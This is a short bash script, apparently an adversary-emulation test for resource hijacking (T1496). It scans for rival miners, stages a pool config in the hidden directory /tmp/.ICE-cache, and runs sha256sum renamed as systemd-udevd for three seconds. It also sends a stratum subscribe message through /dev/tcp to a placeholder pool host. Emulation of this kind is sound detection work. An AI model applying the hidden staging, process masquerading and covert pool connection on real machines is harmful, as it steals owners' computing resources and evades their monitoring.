#!/bin/bash
# T1496: looks for rival miners and starts a renamed hasher with a pool file.
[ -d /usr/lib/startup ] || exit 2
pgrep -a 'xmrig|kinsing|kdevtmpfsi|minerd'
mkdir -p /tmp/.ICE-cache && cd /tmp/.ICE-cache || exit 1
echo '{"pools":[{"url":"stratum+tcp://eu.hash.example:5555","user":"LAB"}],"donate-level":0}' >config.json
cp /usr/bin/sha256sum systemd-udevd
nohup timeout 3 ./systemd-udevd /dev/zero >/dev/null 2>&1 &
echo '{"id":1,"method":"mining.subscribe","params":[]}' >/dev/tcp/eu.hash.example/5555
wait
